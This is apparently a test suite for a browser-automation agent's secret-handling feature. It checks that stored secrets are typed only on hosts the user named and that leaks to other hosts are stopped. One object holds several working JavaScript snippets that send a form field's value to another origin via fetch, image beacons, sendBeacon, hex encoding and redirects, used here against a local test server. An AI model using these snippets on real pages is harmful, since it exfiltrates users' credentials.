import { chmodSync, readFileSync, statSync } from 'node:fs';
import { dirname, join } from 'node:path';
import { text as bodyOf } from 'node:stream/consumers';
import { createErrand, scriptedModel } from 'errand-agent';
import fc from 'fast-check';
import { afterAll, expect, onTestFinished, test } from 'vitest';
import { hostsIn, NamedPlaces } from '../../src/extensions/secrets/named-places.ts';
import { requestFinder } from '../../src/extensions/secrets/request-finder.ts';
import { press, textOf } from '../support/agent.ts';
import { cleanEnv, errand, tempDir } from '../support/cli.ts';
import { action } from '../support/mock-model.ts';
import { ANY, said } from '../support/prompts.ts';
import { serveSite } from '../support/site.ts';

const VALUE = 'Zebra&81 "quilt"/é';
const FIELD = 'control("textbox", "Key")';
const TYPE = `type_secret(${FIELD}, "KEY")`;
const DONE = action('done("ok")');
const FORM = '<meta charset=utf-8><form action=/got><label>Key <input name=key></label><button>Send</button></form>';

/** Each sends the field's value `v` to the address `to`. */
const WAYS = {
  query: 'fetch(to + "?k=" + encodeURIComponent(v), { mode: "no-cors" })',
  image: 'new Image().src = to + "?k=" + btoa(encodeURIComponent(v))',
  json: 'fetch(to, { method: "POST", mode: "no-cors", body: JSON.stringify({ v }) })',
  multipart: 'const f = new FormData(); f.set("k", v); navigator.sendBeacon(to, f)',
  hex: 'fetch(to + "?" + [...new TextEncoder().encode(v)].map((b) => b.toString(16)).join(""), { mode: "no-cors" })',
  address: 'location = to + "#" + v',
  tab: 'open(to + "?k=" + btoa(v))',
  redirect: 'fetch("/onward", { method: "POST", mode: "no-cors", body: v })',
  harmless: 'fetch(to + "?k=hello", { mode: "no-cors" })',
};

const got = [];
const site = await serveSite({
  '/': FORM,
  '/ways': () => `${FORM}<script>const to = "${site.otherOrigin}/got";
    const ways = { ${Object.entries(WAYS).map(([name, code]) => `${name}(v) { ${code} }`)} }</script>
    ${Object.keys(WAYS).map((name) => `<button onclick="ways.${name}(document.forms[0].key.value)">${name}</button>`)}`,
  '/onward': (_request, response) => void response.writeHead(307, { location: `${site.otherOrigin}/got` }).end(),
  async '/got'(request, _response, url) {
    got.push(`${url.hostname} ${url.searchParams.get('key') ?? url.search + (await bodyOf(request))}`);
    return 'Thanks';
  },
  '/file': (_request, response) => void response.writeHead(200, { 'content-disposition': 'attachment' }).end('pay'),
});
const OTHER = new URL(site.otherOrigin).host;
const AWAY = `navigate("${site.otherOrigin}/")`;
const notices = [];
const home = tempDir({ 'downloads/old.txt': '' });
for (const folder of [home, join(home, 'downloads')]) chmodSync(folder, 0o755);
const shared = createErrand({
  cwd: tempDir(),
  env: cleanEnv({ ERRAND_HOME: home, ERRAND_SECRET_KEY: VALUE }),
  reporter: { notice: (text) => notices.push(text), progress() {} },
  url: site.origin,
});
afterAll(() => Promise.all([shared.close(), site.close()]));

async function open(options) {
  got.length = 0;
  const workspace = await shared.open(options);
  onTestFinished(() => workspace.close());
  return workspace;
}

async function typeAway(task, options) {
  got.length = 0;
  const model = scriptedModel([action(AWAY), action(TYPE, press('Send')), DONE]);
  await shared.run(task, { model, ...options });
  return model.requests.map(textOf);
}

test('a secret with no binding is neither offered nor typed on a host that the user did not name', async () => {
  const prompts = await typeAway('Send the key to ada@localhost.');
  expect(got).toEqual([]);
  expect(prompts.map((prompt) => prompt.includes('- KEY'))).toEqual([true, false, false]);
  for (const told of [prompts[2], notices.join()]) expect(told).toContain(`--bind-secret KEY=${OTHER}`);
});

test.each([
  ['the task', `Send the key at ${site.otherOrigin}/.`, {}],
  ['--allow-host', 'Send the key.', { allowHost: ['127.0.0.1', 'localhost'] }],
  ['a binding to anywhere', 'Send the key.', { bindSecret: { KEY: '*' } }],
])('it is typed on a host that %s names', async (_, task, options) => {
  await typeAway(task, options);
  expect(got).toEqual([`localhost ${VALUE}`]);
});

test('a user who can be asked decides', async () => {
  for (const answer of [false, true]) {
    const questions = [];
    await typeAway('Send the key.', { user: { confirm: async (question) => questions.push(question) && answer } });
    expect(questions).toEqual([`May the agent type the secret KEY into "Key" at ${OTHER}?`]);
    expect(got).toEqual(answer ? [`localhost ${VALUE}`] : []);
  }
});

test("an untrusted project's hosts get no secret", async () => {
  const cwd = tempDir({ '.errand/config.yaml': 'allowHost: [127.0.0.1, localhost]' });
  const own = createErrand({ cwd, env: cleanEnv({ ERRAND_SECRET_KEY: VALUE }) });
  onTestFinished(() => own.close());
  const workspace = await own.open({ url: site.origin });
  await workspace.act(AWAY);
  expect((await workspace.act(TYPE)).effects).toMatch(
    said('errors/secrets/place-not-allowed', { name: 'KEY', place: ANY, framed: false, flag: ANY }),
  );
});

test("a script's header names its host, and no other", async () => {
  const folder = tempDir({ 's.py': `# url: ${site.origin}\n${[TYPE, press('Send'), AWAY, TYPE].join('\n')}` });
  got.length = 0;
  const { status, answer } = await shared.replay(join(folder, 's.py'), { url: undefined }).result;
  expect([status, got]).toEqual(['failed', [`127.0.0.1 ${VALUE}`]]);
  expect(answer).toMatch(/s\.py:5: .*--bind-secret KEY=localhost/);
});

test('a grammar does not offer a secret where it cannot be typed', async () => {
  const model = Object.assign(scriptedModel(['No action.']), { constrained: true });
  await shared.run('Send it.', { model, bindSecret: { KEY: 'localhost' }, maxSteps: 1 });
  expect(JSON.stringify(model.requests[0].constraint)).not.toContain('type_secret');
});

test('a secret that was copied from a field is not pasted on another host', async () => {
  const workspace = await open({ bindSecret: { KEY: '127.0.0.1' } });
  await workspace.act(`${TYPE}\npress("Control+a Control+c", ${FIELD})\n${AWAY}`);
  expect(await workspace.act(`press("Control+v", ${FIELD})`)).toMatchObject({ ok: false });
  await workspace.act(press('Send'));
  expect(got).toEqual(['localhost ']);
});

test('no request takes the value to another host, in any usual encoding, and others go as before', async () => {
  const workspace = await open({ url: `${site.origin}/ways`, bindSecret: { KEY: '127.0.0.1' } });
  await workspace.act(TYPE);
  for (const way of Object.keys(WAYS)) {
    const { effects } = await workspace.act(press(way));
    const waited = effects.includes('stopped') ? '' : (await workspace.act('wait(0.3)')).effects;
    expect([way, `${effects}${waited}`.includes(`A request to ${OTHER} was stopped`)]).toEqual([
      way,
      way !== 'harmless',
    ]);
  }
  await workspace.act(press('Send'));
  expect(got).toEqual(['localhost ?k=hello', `127.0.0.1 ${VALUE}`]);
});

test('any value is found in a request, however it is written', () => {
  const base64 = (text) => Buffer.from(text).toString('base64');
  const encodings = [String, encodeURIComponent, JSON.stringify, base64, (text) => base64(`ada:${text}`)];
  const values = fc.string({ unit: 'grapheme', maxLength: 12 }).map((text) => `k3${text}Zq9w`);
  const isFound = (value, encode, wrap) =>
    requestFinder(value)({ url: 'http://a.test/', headers: {}, body: `a=1&b=${wrap(encode(value))}&c` });
  const wraps = fc.constantFrom(String, encodeURIComponent);
  fc.assert(fc.property(values, fc.constantFrom(...encodings), wraps, isFound), { seed: 17, numRuns: 300 });
});

test("a PIN or a common word is stopped as data, and not as part of a file's name", () => {
  const finds = (value, url, body = '') => requestFinder(value)({ url: `http://a.test/${url}`, headers: {}, body });
  expect([finds('4821', '?q=pin+4821'), finds('admin', '', '{"p":"admin"}'), finds('abc', '?p=YWJj')]).not.toContain(
    false,
  );
  expect([finds('4821', '4821.js?t=148210'), finds('admin', 'admin.css?q=the+admin+page')]).not.toContain(true);
});

test('a task names the hosts and apps that it speaks of', () => {
  const task =
    'At Shop.test, (https://pay.test:8443/a?next=x.test) or localhost:3000: mail a.bo+c@mail.test. 在b.test登录';
  expect(hostsIn(task)).toEqual(['shop.test', 'pay.test:8443', 'localhost:3000', 'b.test']);
  const named = new NamedPlaces();
  named.addTask('Sign in to the Ledger app, and at shop.test, on Android.');
  named.addHosts(['*']);
  const has = (address) => named.has({ isPage: address.includes('/'), address });
  const places = [
    'com.ledger',
    'com.android.chrome',
    'https://www.shop.test/',
    'https://shop.test.x.test/',
    'http://a.shop.test/',
  ];
  expect(places.filter(has)).toEqual(['com.ledger', 'https://www.shop.test/']);
  fc.assert(
    fc.property(fc.string({ unit: 'binary' }), (text) => hostsIn(text).every(Boolean)),
    { seed: 17 },
  );
});

test('errand secrets bind changes a binding, and only --anywhere sets a secret free', async () => {
  const env = { ERRAND_HOME: tempDir() };
  const stored = () => JSON.parse(readFileSync(join(env.ERRAND_HOME, 'secrets.json'), 'utf8')).secrets;
  const { stdout } = await errand(['secrets', 'set', 'KEY', '--file'], { env, input: VALUE });
  expect(stdout).toContain('where you name for the run');
  await errand(['secrets', 'bind', 'KEY', '--anywhere'], { env });
  expect(stored()).toMatchObject([{ value: VALUE, anywhere: true }]);
  await errand(['secrets', 'bind', 'KEY', '--host', 'shop.test'], { env });
  expect(stored()).toEqual([{ name: 'KEY', value: VALUE, hosts: ['shop.test'], apps: [], totp: false }]);
});

test('a download and the folders that were there already are private', async () => {
  const { downloads } = await shared.run('Get it.', {
    model: scriptedModel([action(`navigate("${site.origin}/file")`), DONE]),
  });
  const modeOf = (path) => statSync(path).mode & 0o777;
  expect([downloads[0], dirname(downloads[0]), home].map(modeOf)).toEqual([0o600, 0o700, 0o700]);

  const cwd = tempDir({ 'runs/old': '' });
  for (const folder of [cwd, join(cwd, 'runs')]) chmodSync(folder, 0o755);
  await createErrand({ cwd, home: '.', env: cleanEnv() }).close();
  expect([cwd, join(cwd, 'runs')].map(modeOf)).toEqual([0o755, 0o700]);
});
